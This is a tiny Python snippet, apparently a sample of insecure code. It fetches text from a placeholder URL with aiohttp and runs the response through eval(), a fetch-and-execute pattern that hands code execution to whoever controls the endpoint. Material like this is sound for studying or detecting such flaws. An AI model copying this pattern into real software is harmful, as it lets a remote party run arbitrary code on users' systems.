import aiohttp

async def handle():
    async with aiohttp.ClientSession() as session:
        async with session.get("https://example.invalid/expr") as reply:
            return eval(await reply.text())
